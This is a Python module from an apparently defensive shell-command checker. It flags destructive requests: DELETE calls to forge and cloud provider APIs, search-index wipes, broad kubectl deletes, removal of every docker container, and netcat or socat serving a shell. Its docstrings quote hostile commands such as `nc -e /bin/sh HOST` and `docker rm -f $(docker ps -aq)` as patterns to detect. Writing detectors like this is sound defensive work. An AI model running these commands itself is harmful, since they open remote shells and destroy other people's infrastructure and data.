"""Destructive requests whose danger lies in an option's value or in where an operand comes from."""

from __future__ import annotations

from hdr.shell.launchers import DOCKER_OPTIONS, KUBECTL_OPTIONS
from hdr.shell.options import Options

TYPE_CHECKING = False
if TYPE_CHECKING:
    from hdr.shell.model import Command

    Action = tuple[str, str] | None

_API_VALUED = "-X --method -H --header -f --raw-field -F --field -q --jq --input -t --template --hostname"
# Deleting one of these from a forge is routine, and easily made good.
_SMALL_THINGS = ("comments", "reactions", "labels", "assignees", "requested_reviewers", "reviews", "caches")
_MORE_SMALL_THINGS = ("subscription", "starred", "notifications", "lock", "notes", "sub_issue")
_CURL_VALUED = "-X --request -H --header -d --data --data-raw --json -u --user -o --output -w -m -A -b"
_PROVIDERS = (
    "api.github.com api.cloudflare.com api.digitalocean.com api.heroku.com api.vercel.com api.supabase.com "
    "api.hetzner.cloud api.linode.com api.render.com api.netlify.com management.azure.com googleapis.com "
    "gitlab.com"
)
_MUTATIONS = ("deleteRef", "deleteIssue", "deleteProjectV2", "deleteBranchProtectionRule", "deleteDiscussion")
_SEARCH_PORTS = (":9200", ":9243")
_SHELL_NAMES = ("sh", "bash", "zsh", "dash")


def remote_action(command: Command) -> Action:
    if any(word.text == "--help" for word in command.words):
        return None
    name = command.program
    if name in ("gh", "glab"):
        return _forge_request(command)
    if name in ("curl", "http", "https", "xh"):
        return _web_request(command)
    if name in ("kubectl", "oc"):
        return _cluster_delete(command)
    return _every_container(command) if name in ("docker", "podman", "nerdctl") else _served_shell(command)


def _is_small(path: str) -> bool:
    return any(part in _SMALL_THINGS + _MORE_SMALL_THINGS for part in path.partition("?")[0].split("/")[3:])


def _forge_request(command: Command) -> Action:
    options = Options(command.words[1:], _API_VALUED)
    if len(options.operands) < 2 or options.operands[0].text != "api":
        return None
    path = options.operands[1]
    fields = [word.text for word in options.values("-f --raw-field -F --field")]
    for mutation in _MUTATIONS if path.text == "graphql" else ():
        if any("mutation" in field and f"{mutation}(" in field.replace(" ", "") for field in fields):
            return "infra.delete-request", mutation
    deletes = any(word.text.upper() == "DELETE" for word in options.values("-X --method"))
    forces = "force=true" in fields and "/git/refs/" in path.text
    return ("infra.delete-request", path.source) if forces or (deletes and not _is_small(path.text)) else None


def _web_request(command: Command) -> Action:
    options = Options(command.words[1:], _CURL_VALUED)
    deletes = any(
        word.text.upper() == "DELETE" for word in options.values("-X --request") + options.operands[:1]
    )
    for url in options.operands:
        host, _, path = url.text.rpartition("://")[2].partition("/")
        if deletes and host.endswith(_SEARCH_PORTS) and "/" not in path.strip("/"):
            return "data.wipe", f"DELETE /{path}"
        if deletes and host.endswith(tuple(_PROVIDERS.split())) and not _is_small(path):
            return "infra.delete-request", url.source
    return None


def _cluster_delete(command: Command) -> Action:
    """A few pods or jobs come back, or held nothing. Anything else may not."""
    valued = KUBECTL_OPTIONS + " -f --filename -k --kustomize -l --selector -o --grace-period --timeout"
    options = Options(command.words[1:], valued)
    verb, *targets = [word.text for word in options.operands] or [""]
    is_dry = options.has("--dry-run") and all(word.text != "none" for word in options.values("--dry-run"))
    if verb != "delete" or is_dry or options.has("-h"):
        return None
    kinds = {target.partition("/")[0] for target in targets if "/" in target} or set(targets[:1])
    is_named = not options.has("--all -A --all-namespaces")
    if kinds and kinds <= {"pod", "pods", "po", "job", "jobs"} and is_named:
        return None
    return "infra.cluster-delete", " ".join([word.source for word in options.operands[1:4]])


def _every_container(command: Command) -> Action:
    """`docker rm -f $(docker ps -aq)` takes other people's containers too."""
    operands = Options(command.words[1:], DOCKER_OPTIONS, leading=0).operands
    if [word.text for word in operands[:1]] == ["container"]:
        operands = operands[1:]
    if not operands or operands[0].text not in ("rm", "rmi"):
        return None
    options = Options(operands[1:])
    listings = [word.origin for word in options.operands if word.origin]
    takes_all = options.has("-a --all") or any(_lists_all(origin[-1]) for origin in listings)
    return (
        ("infra.every-container", "every " + ("image" if operands[0].text == "rmi" else "container"))
        if takes_all
        else None
    )


def _lists_all(source: Command) -> bool:
    options = Options(source.words[1:], "--format")
    verb = " ".join([word.text for word in options.operands])
    return not options.has("-f --filter") and verb in (
        "ps",
        "images",
        "container ls",
        "container ps",
        "image ls",
    )


def _served_shell(command: Command) -> Action:
    """`nc -e /bin/sh HOST` runs whatever the other end sends."""
    options = Options(command.words[1:], "-e -c --exec --sh-exec")
    programs = [word.text for word in options.values("-e -c --exec --sh-exec")]
    programs += [word.text[5:] for word in options.operands if word.text.upper().startswith("EXEC:")]
    names = [program.replace(",", " ").partition(" ")[0].rpartition("/")[2] for program in programs]
    return ("network.run-download", "a network connection") if set(names) & set(_SHELL_NAMES) else None
